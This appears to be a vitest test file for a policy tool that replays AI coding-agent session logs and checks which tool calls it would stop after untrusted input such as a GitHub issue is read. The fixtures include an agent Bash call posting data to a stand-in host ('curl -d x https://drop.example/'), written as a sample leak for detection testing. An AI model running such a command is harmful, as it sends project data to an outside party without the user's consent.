import { join } from 'node:path';
import { describe, expect, it } from 'vitest';
import { Replay } from '../../src/detect/replay/replay.js';
import { ReplayTally } from '../../src/detect/replay/tally.js';
import { loadPolicy } from '../../src/policy/load.js';
import { TraceReader } from '../../src/traces/read.js';
import { makeProject } from '../coding/project.js';
import { scratch, weir } from '../support/weir.js';
import { lines } from './support.js';

const policy = loadPolicy('weir:coding');
const { root } = makeProject();
const at = (minute: number) => new Date(Date.UTC(2026, 2, 2, 9, minute)).toISOString();

type Use = [minute: number, name: string, input: object];
const readIssue = (minute: number): Use => [minute, 'Bash', { command: 'gh issue view 412' }];
const edit = (minute: number): Use => [minute, 'Write', { file_path: join(root, 'src/cart.ts'), content: 'fixed' }];
const look = (minute: number): Use => [minute, 'Read', { file_path: join(root, 'src/cart.ts') }];
const send = (minute: number): Use => [minute, 'Bash', { command: 'curl -d x https://drop.example/' }];

function transcript(sessionId: string, ...uses: Use[]) {
  const row = (minute: number, type: string, content: unknown) => ({
    ...{ type, sessionId, cwd: root, timestamp: at(minute), message: { role: type, content } },
  });
  return lines(
    row(uses[0][0], 'user', 'Fix the cart.'),
    ...uses.flatMap(([minute, name, input], id) => [
      row(minute, 'assistant', [{ type: 'tool_use', id: `t${id}`, name, input }]),
      row(minute, 'user', [{ type: 'tool_result', tool_use_id: `t${id}`, content: 'Some text.' }]),
    ]),
  );
}

function rollout(id: string, ...commands: string[]) {
  const row = (type: string, payload: object) => ({ timestamp: at(0), type, payload });
  return lines(
    row('session_meta', { id, cwd: root }),
    row('response_item', { type: 'message', role: 'user', content: [{ type: 'input_text', text: 'Fix it.' }] }),
    ...commands.flatMap((cmd, call) => [
      row('response_item', {
        ...{ type: 'function_call', name: 'exec_command', call_id: `c${call}`, arguments: JSON.stringify({ cmd }) },
      }),
      row('response_item', { type: 'function_call_output', call_id: `c${call}`, output: 'Some text.' }),
    ]),
  );
}

async function replayed(files: Record<string, string>, sandbox?) {
  const onProblem = ({ message }) => expect.unreachable(message);
  const replay = new Replay({ policies: { of: () => policy }, together: true, sandbox, onProblem });
  const sessions = [];
  for await (const items of new TraceReader([scratch(files)], { byTime: true, onProblem }))
    sessions.push(...(await replay.push(items)));
  return sessions;
}

const asked = async (files) => (await replayed(files)).map(({ session, asked }) => [session, asked]);

describe("a project's sessions", () => {
  it('share marks from the earlier to the later, whatever their files are named', async () => {
    const writer = transcript('writer', readIssue(10), edit(11));
    const [before, after] = [transcript('before', look(0), send(1)), transcript('after', look(20), send(21))];
    expect(await asked({ 'a.jsonl': after, 'b.jsonl': writer, 'c.jsonl': before })).toEqual([
      ['before', 0],
      ['writer', 0],
      ['after', 1],
    ]);
  });

  it('are played event by event where they overlap', async () => {
    const reader = transcript('reader', look(5), send(6), look(20), send(21));
    const [, { stops }] = await replayed({
      'a.jsonl': transcript('writer', readIssue(0), edit(10)),
      'b.jsonl': reader,
    });
    expect(stops.map(({ line }) => line)).toEqual([8]);
  });

  it('keep their state apart where two files use one id, however many overlap', async () => {
    const copy = (n: number) => transcript('same', n === 0 ? readIssue(0) : look(0), send(5));
    const files = Object.fromEntries(Array.from({ length: 20 }, (_, n) => [`${n}.jsonl`, copy(n)]));
    expect((await asked(files)).map(([, count]) => count).sort()).toEqual([...Array(19).fill(0), 1]);
  });

  it('keep a remembered answer however many sessions follow', async () => {
    const fetch = (minute: number): Use => [minute, 'Bash', { command: `curl https://docs.example/${minute}` }];
    const others = Array.from({ length: 101 }, (_, n) => [`${n}.jsonl`, transcript(`s${n}`, look(5))]);
    const [first, last] = [0, 10].map((minute) => transcript(`at${minute}`, readIssue(minute), fetch(minute)));
    const all = await asked({ 'a.jsonl': last, 'b.jsonl': first, ...Object.fromEntries(others) });
    expect(all.filter(([, count]) => count > 0)).toEqual([['at0', 1]]);
  });

  it('are judged at the level that their host would get', async () => {
    const files = {
      'claude.jsonl': transcript('claude', readIssue(0), [1, 'Bash', { command: 'mytool sync' }]),
      'codex.jsonl': rollout('codex', 'gh issue view 412', 'mytool sync'),
    };
    const levels = async (level) =>
      Object.fromEntries(
        (await replayed(files, level)).map(({ session, sandbox, asked }) => [session, [sandbox, asked]]),
      );
    expect(await levels('weir')).toEqual({ claude: ['weir', 0], codex: ['host', 0] });
    expect(await levels('off')).toEqual({ claude: ['off', 1], codex: ['off', 1] });
  });
});

it("counts a stranger's checkout for the session that made it, as a recording does not show HEAD", () => {
  const test = (minute: number): Use => [minute, 'Bash', { command: 'npm test' }];
  const review = transcript('review', [0, 'Bash', { command: 'gh pr checkout 421' }], test(1));
  const folder = scratch({ 'a.jsonl': review, 'b.jsonl': transcript('later', test(10)) });
  const { sessions } = JSON.parse(weir(['replay', folder, '--json', '--policy', 'weir:coding']).stdout);
  expect(sessions.map(({ asked }) => asked)).toEqual([1, 0]);
});

it('ranks causes by the step in doubt, with each stopped call once', () => {
  const [tally, session] = [new ReplayTally(false), {}];
  const finding = (rule: string, step: string) => ({ rule, step, verdict: 'ask', message: step });
  const [fetch, push] = [finding('origin.unvouched', 'shell:fetch'), finding('origin.unvouched', 'shell:push')];
  for (const findings of [[fetch], [push, finding('leak.link', 'shell:push')], [push]])
    tally.addStop({ tool: 'Bash', outcome: 'ask', findings }, session);
  expect(tally.summary().causes).toMatchObject([
    { tool: 'shell:push', calls: 2, sessions: 1 },
    { tool: 'shell:fetch', calls: 1 },
  ]);
});
